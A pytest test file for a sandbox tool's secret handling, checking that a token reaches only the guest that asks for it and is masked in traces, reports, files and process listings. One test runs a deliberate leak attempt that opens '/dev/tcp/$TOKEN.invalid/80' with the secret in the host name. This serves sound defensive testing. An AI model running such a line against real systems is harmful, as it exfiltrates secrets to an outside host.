"""Secrets reach the guest, and nothing else."""
import os
import pty
import subprocess
from pathlib import Path

import pytest
from sandbox import output

VALUE = "zq8x-Kw3vNp7Rt5-mB2cYh9Lf4Jd6Gs1Ue0Xa"


@pytest.fixture
def box(one_box):
    output(one_box.cli("secret", "set", "TOKEN", input=VALUE + "\n"))
    return one_box


def shows_part(text, value=VALUE):
    return any(value[at:at + 6].lower() in text.lower() for at in range(len(value) - 5))


@pytest.mark.parametrize("given, value", [("a b", "a b"), ("\ufeffé=1\r\n", "é=1"), ("one\ntwo\n", "one\ntwo")])
def test_a_value_arrives_without_its_line_end(box, given, value):
    output(box.cli("secret", "set", "TOKEN", input=given))
    assert output(box.bash('printf %s "$TOKEN"', "--secret", "TOKEN")) == value


def test_only_those_asked_for_are_given(box):
    output(box.cli("secret", "set", "OTHER", input="x"))
    assert output(box.bash('echo "$TOKEN,$OTHER"', "--secret", "OTHER")) == ",x\n"
    assert output(box.cli("secret", "ls")) == "OTHER\nTOKEN\n"
    output(box.cli("secret", "rm", "OTHER"))
    assert output(box.cli("secret", "ls")) == "TOKEN\n"


def test_it_is_in_no_trace_message_report_or_file(box):
    code = """/bin/echo "$TOKEN" "Authorization: Bearer $TOKEN" >/dev/null; echo "$(printf %28s)$TOKEN" >/dev/null
        touch "/out/$TOKEN"; (exec 3<>"/dev/tcp/$TOKEN.invalid/80") 2>/dev/null; true"""
    result, report = box.report("--secret", "TOKEN", "--trace", "--out", "out", "--allow-net", "127.0.0.1:9",
                                "--", "bash", "-c", code)
    assert f'["/bin/echo", "{"*" * len(VALUE)}"' in result.stderr and '****"...' in result.stderr
    assert report["files_out"] and report["denied_connections"]
    assert not shows_part(result.stderr) and ' zq8x"' not in result.stderr
    assert not any(shows_part(path.read_text("latin-1")) for path in box.folder.rglob("*") if path.is_file())


def test_an_escaped_one_is_masked_too(box):
    output(box.cli("secret", "set", "TOKEN", input='q"z\nx\\jé'))
    result = box.bash('exec /bin/true "$TOKEN"', "--secret", "TOKEN", "--trace")
    assert '["/bin/true", "****' in result.stderr and 'q\\"z' not in result.stderr


def test_it_is_on_no_host_command_line_or_environment(box):
    process = box.start("--secret", "TOKEN", "--", "bash", "-c", "echo $TOKEN; sleep 60")
    assert process.stdout.readline() == VALUE + "\n"
    family = [process.pid]
    for pid in family:
        for children in Path(f"/proc/{pid}/task").glob("*/children"):
            family += children.read_text().split()
        shown = subprocess.run(["ps", "eww", "-o", "args=", "-p", str(pid)], capture_output=True, text=True)
        assert not shows_part(shown.stdout)
    assert len(family) > 2


def test_a_terminal_does_not_echo_it(box):
    master, slave = pty.openpty()
    settings = box.settings(stdin=slave, stderr=slave)
    with subprocess.Popen([box.program, "secret", "set", "TYPED"], **settings) as process:
        assert b"Value of TYPED" in os.read(master, 100)
        os.write(master, VALUE.encode() + b"\n")
    assert process.returncode == 0 and os.read(master, 100) == b"\r\n"
    os.close(master)
    os.close(slave)
    assert output(box.bash("echo $TYPED", "--secret", "TYPED")) == VALUE + "\n"


@pytest.mark.parametrize("words, value, message", [
    ("secret set TOKEN", "\n", "is empty"),
    ("secret set TOKEN", "a\0b", "text of up to 64K"),
    pytest.param("secret set TOKEN", "x" * 300_000, "text of up to 64K", id="long"),
    ("secret set ../x", "x", "cannot name a secret"),
    (f"secret set TOKEN={VALUE}", "", "standard input"),
    (f"secret set TOKEN {VALUE}", "", "write: glovebox secret set NAME < VALUE"),
    (f"run --secret TOKEN={VALUE} -- true", "", "only a secret's name"),
    ("run --secret ABSENT -- true", "", "no secret 'ABSENT'"),
    ("secret rm ABSENT", "", "no secret 'ABSENT'"),
])
def test_a_mistake_gets_one_line_and_loses_nothing(box, words, value, message):
    result = box.cli(*words.split(), input=value)
    assert result.returncode == 125 and message in result.stderr and not shows_part(result.stderr)
    assert output(box.bash("echo $TOKEN", "--secret", "TOKEN")) == VALUE + "\n"


def test_one_secret_cannot_stand_in_for_another(box):
    folder = box.folder / ".local/share/glovebox/secrets"
    (folder / "TOKEN").rename(folder / "OTHER")
    assert "is damaged, or was renamed" in box.bash("true", "--secret", "OTHER").stderr
